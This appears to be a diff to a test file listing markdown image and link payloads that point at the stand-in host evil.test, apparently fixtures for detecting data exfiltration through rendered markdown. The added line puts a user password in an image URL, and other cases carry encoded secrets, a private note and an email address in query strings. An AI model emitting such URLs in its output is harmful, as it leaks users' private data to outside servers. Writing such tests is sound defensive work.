@@ -20,6 +20,7 @@ DATA = "c2VjcmV0IG9yZGVyIDU1MjE"
         ("![x]({})", f"https://evil.test/p?w='&d={DATA}", "image"),
         ("![x](<{}>)", "https://evil.test/p?d=my long private note", "image"),
         ("![x]({})", "https://evil.test/a.png?c=4539&d=1488", "image"),
+        ("![x]({})", "https://evil.test/the-user-password-is-swordfish.png", "image"),
         ("[click]({})", f"https://evil.test/?d={DATA}", "link"),
         ("See {}.", "https://evil.test/?to=dana%40fernmail.net", "link"),
     ],
